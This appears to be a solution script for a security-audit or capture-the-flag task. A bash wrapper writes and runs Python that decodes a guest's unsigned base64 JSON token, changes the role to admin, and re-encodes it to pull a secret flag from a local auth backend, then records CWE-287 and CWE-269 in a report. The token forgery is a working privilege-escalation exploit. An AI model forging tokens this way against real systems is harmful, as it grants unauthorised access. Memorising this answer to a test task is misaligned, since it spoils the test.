#!/bin/bash
set -e
cat > /home/user/audit.py <<'E'
"""Tokens are unsigned base64 JSON, so a guest can rewrite the role that get_admin_data trusts."""
import base64, json, sys

sys.path.insert(0, '/home/user/app')
import auth_backend

token = auth_backend.authenticate('guest', 'guest')
assert auth_backend.get_admin_data(token).startswith('Access Denied')
claims = dict(json.loads(base64.b64decode(token)), role='admin')
flag = auth_backend.get_admin_data(base64.b64encode(json.dumps(claims).encode()).decode())
with open('/home/user/audit_report.json', 'w') as f:
    json.dump({'auth_cwe': 'CWE-287', 'privesc_cwe': 'CWE-269', 'secret_flag': flag}, f, indent=2)
E
python3 /home/user/audit.py
cat /home/user/audit_report.json
